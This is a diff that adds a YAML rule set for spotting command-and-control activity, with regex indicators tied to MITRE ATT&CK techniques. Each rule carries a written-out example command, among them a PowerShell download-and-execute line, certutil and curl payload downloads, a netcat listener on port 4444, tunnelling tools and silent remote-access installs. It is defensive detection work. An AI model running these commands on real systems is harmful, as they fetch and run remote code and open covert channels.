@@ -1,0 +1,106 @@
+tactic: command_and_control
+indicators:
+  - name: download_and_execute
+    says: downloaded code and ran it
+    attack: T1105
+    grade: strong
+    example: powershell iex (New-Object Net.WebClient).DownloadString('http://example.test/a')
+    when:
+      - command: ['\biex\b|invoke-expression', 'download(string|data)|invoke-(webrequest|restmethod)|\b(iwr|irm)\b|webclient|xmlhttp|winhttp|https?://']
+      - command: '\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl|cmd|powershell)\b|\b(ba)?sh (-c \$|<)\((curl|wget)'
+      - command: '\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)'
+  - name: script_download
+    says: downloaded a file from a script
+    attack: T1105
+    grade: medium
+    example: powershell Invoke-WebRequest http://example.test/a -OutFile a
+    when:
+      - {command: '\.download(file|string|data)\w*\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b|start-bitstransfer|msxml2\.\w*xmlhttp|winhttprequest', unless_command: '169\.254\.169\.254|168\.63\.129\.16'}
+  - name: download_of_program
+    says: downloaded a program or a script
+    attack: T1105
+    grade: medium
+    example: curl -o a.exe http://example.test/a.exe
+    when:
+      - {command: '\b(curl|wget|iwr|invoke-webrequest|downloadfile|start-bitstransfer)\b', raw: '(?i)(https?|ftp)://\S+\.(exe|dll|ps1|bat|vbs|hta|sct|sh|elf|scr|xsl|js)\b'}
+  - name: download_to_writable_folder
+    says: downloaded a file into a temporary or public folder
+    attack: T1105
+    grade: medium
+    example: curl http://example.test/a -o C:\Users\Public\a
+    when:
+      - command: ['\b(curl|wget|iwr|invoke-webrequest|downloadfile)\b', 'https?://', '(-o|--output|-outfile|-p|,) ?\S*(/(te?mp|public|programdata|appdata|shm)\b|%(te?mp|appdata)%|env:(te?mp|appdata|public))']
+  - name: transfer_tool
+    says: fetched a URL with a transfer tool
+    attack: T1105
+    grade: weak
+    example: wget http://example.test/a
+    when:
+      - {command: '\b(curl|wget|tftp|aria2c)\b.*\w\.\w', unless_command: '169\.254\.169\.254|168\.63\.129\.16|localhost|127\.0\.0\.1|metadata\.google'}
+  - name: system_tool_download
+    says: downloaded a file with a system tool made for something else
+    attack: T1105
+    grade: strong
+    example: certutil -urlcache -f http://example.test/a a
+    when:
+      - command: '\bcertutil\b.*[-/](urlcache|verifyctl)\b.*(http|ftp|[-/]f\b)|\bbitsadmin\b.*/(transfer|addfile|setnotifycmdline)|\bmpcmdrun\b.*-downloadfile|\bdesktopimgdownldr\b.*lockscreenurl|\bcertreq\b.*-post|\bfinger \S+@|\b(replace|print|expand|extrac32|esentutl|findstr) .* (/d:)?//\S+/|\bcmdl32\b.*/vpn'
+      - command: '\b(imewdbld|configsecuritypolicy|presentationhost|msohtmed|protocolhandler|installutil|ieexec|certoc|mspub|hh|squirrel|gfxdownloadwrapper) .*https?://'
+  - name: paste_or_tunnel_site
+    says: reached a paste, tunnel or file-drop site
+    attack: T1102
+    grade: medium
+    example: curl https://pastebin.com/raw/a
+    when:
+      - {command: 'pastebin\.com|paste\.ee|hastebin|(raw|gist)\.githubusercontent|transfer\.sh|file\.io|anonfiles|ngrok|trycloudflare|discord(app)?\.com/(api|attachments)|api\.telegram\.org|webhook\.site|\.onion\b|bit\.ly/|tinyurl', unless_program: 'chrome|msedge|firefox|iexplore'}
+      - {dns: 'pastebin\.com|transfer\.sh|anonfiles|ngrok|trycloudflare|api\.telegram\.org|webhook\.site|\.onion$|duckdns\.org', unless_program: 'chrome|msedge|firefox|iexplore|svchost|dns'}
+  - name: url_with_bare_address
+    says: was given a URL with a bare IP address
+    attack: T1071.001
+    grade: weak
+    example: curl http://192.0.2.1/a
+    when:
+      - {command: 'https?://\d+\.\d+\.\d+\.\d+|https?://(0x[0-9a-f]{8}|\d{9,10})\b', unless_command: '://(127\.|169\.254|168\.63\.129)'}
+  - name: tunnel
+    says: set up a tunnel or a port forward
+    attack: T1572
+    grade: strong
+    example: netsh interface portproxy add v4tov4 listenport=8080
+    when:
+      - command: '\bportproxy (add|set)|\b(ngrok (tcp|http|start|authtoken|config)|chisel (client|server)|cloudflared tunnel|frpc|ligolo|dnscat2?|iodine|htran|proxychains4?|psiphon3?)\b|\bplink\b.* -[rld] |\bcode tunnel|\bdevtunnel host'
+      - program: 'tor'
+  - name: remote_access_tool
+    says: installed or ran a remote access tool
+    attack: T1219
+    grade: medium
+    example: anydesk --install C:\x --silent
+    when:
+      - command: '\b(anydesk|teamviewer\w*|screenconnect\w*|ammyy|ultraviewer\w*|rustdesk|logmein\w*|gotoassist|remotepc|netsupport\w*|splashtop\w*|meshagent|ultravnc)\b.*(install|silent|/s\b|/qn|set-password)'
+  - name: raw_socket_tool
+    says: used a raw socket tool or opened a listener
+    attack: T1095
+    grade: medium
+    example: nc -lvp 4444
+    when:
+      - program: 'nc(64)?|ncat|netcat|socat|telnet'
+      - command: 'net\.httplistener|-m (http\.server|simplehttpserver)|\btest-netconnection .*-port|net\.sockets\.'
+  - name: proxy_program_on_network
+    says: made a network connection from a program that should not
+    attack: T1071
+    grade: strong
+    example: {address: 192.0.2.1, image: regsvr32.exe}
+    when:
+      - {address: '.', program: 'regsvr32|mshta|notepad|calc|cmstp|installutil|regasm|regsvcs|msxsl|odbcconf|eqnedt32|hh|mavinject', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$)'}
+  - name: script_on_network
+    says: made a network connection from a shell, a script host or rundll32
+    attack: T1071
+    grade: weak
+    example: {address: 192.0.2.1, image: powershell.exe}
+    when:
+      - {address: '.', program: 'powershell|pwsh|[wc]script|rundll32|cmd|msbuild|wmic|certutil|(ba|da)?sh', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$|169\.254|168\.63\.129)'}
+  - name: backdoor_port
+    says: connected to a port that attack tools use by default
+    attack: T1571
+    grade: medium
+    example: {address: 192.0.2.1, detail: '4444'}
+    when:
+      - {address: '.', detail: '^(4444|4445|1337|31337|6666|6667|9050|1389)$'}
